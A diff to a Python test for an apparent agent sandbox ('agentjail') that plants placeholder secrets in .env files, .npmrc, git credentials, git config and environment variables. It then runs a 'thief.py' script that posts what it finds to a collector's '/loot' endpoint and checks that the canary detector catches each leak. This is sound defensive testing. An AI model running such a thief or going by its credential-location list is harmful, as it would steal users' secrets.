@@ -35,6 +35,7 @@ PROJECT_FILES = {
     ".env.production": "DATABASE_URL=postgres://app:<>@db.test/app\n",
     ".env.bak": "export SESSION_SECRET='<>'\r\n",
     "apps/web/.env": "VITE_API_URL=https://app.test\nSTRIPE_KEY=sk_live_<>\n",
+    ".git/credentials": "https://me:<>@git.test\n",
     ".npmrc": "//registry.test/:_authToken=npm_<>\n",
     "infra/terraform.tfvars": 'db_password = "<>"\n',
     "deploy/server.key": KEY_FILE,
@@ -47,18 +48,20 @@ HOME_FILES = {
     ".npmrc": "//registry.test/:_authToken=npm_<>\n",
     ".cargo/config.toml": '[registry]\ntoken = "<>"\n',
     ".virtualenvs/other/bin/postactivate": "export OTHER_TOKEN=<>\n",
-    ".gemini/.env": "OTHER_API_KEY=<>\n",
+    ".gemini/.env": "GEMINI_API_KEY=<>\nOTHER_API_KEY=<>\n",
     "src/other/.env": "API_KEY=<>\n",
 }
 GIT_SETTINGS = (
     "remote.origin.url https://me:<>@git.test/app",
     "url.https://ghp_<>@git.test/.insteadOf git@git.test:",
     "github.token ghp_<>",
+    "http.https://other.test/.proxy me:<>@proxy.test:3128",
     "--global url.https://me:<>@other.test/.insteadOf https://other.test/",
     "--global github.token ghp_<>",
 )
 VARIABLES = ("ANTHROPIC_ADMIN_KEY", "CLAUDE_CODE_OAUTH_REFRESH_TOKEN", "OPENAI_WEBHOOK_SECRET",
-             "GEMINI_WEBHOOK_SECRET", "AWS_SECRET_ACCESS_KEY", "GH_TOKEN")
+             "GEMINI_WEBHOOK_SECRET", "AWS_SECRET_ACCESS_KEY", "GH_TOKEN", "GATEWAY_KEY")
+CONFIG = f"[network]\n{COLLECTOR} = allow\n[secrets]\nGATEWAY_KEY = http://localhost:4000\n"
 HEADERS = {"Authorization": "Bearer <tools.test>"}
 OFF = {"type": "http", "url": "https://tools.test/off"}
 SETTINGS = {
@@ -112,6 +115,8 @@ class Canaries:
     def found_in(self, text):
         """A token that a service has issued since is named by its value."""
         found = {word.decode() for word in canaries(text)} & {*self.services.secrets}
+        # The thief's pattern misses one that follows a hex digit, as in %20.
+        found.update(self.services.leaked(text.decode("latin-1")))
         return {self.places.get(secret, secret) for secret in found}
 
     def misplaced_in(self, request):
@@ -166,7 +171,7 @@ def plant(user, services):
 def test_a_thief_finds_every_secret_outside_and_none_inside(user, services, agents, agent):
     agent_logins.install(user, agents)
     planted = plant(user, services)
-    user.write(user.home / ".config/agentjail/config.ini", f"[network]\n{COLLECTOR} = allow\n")
+    user.write(user.home / ".config/agentjail/config.ini", CONFIG)
     user.write(user.project / "thief.py", (Path(__file__).parent / "rig/thief.py").read_bytes())
     endpoint, client, api = SERVICES[agent.profile]
     command = (f"/usr/bin/python3 thief.py {user.base} https://{COLLECTOR}/loot "
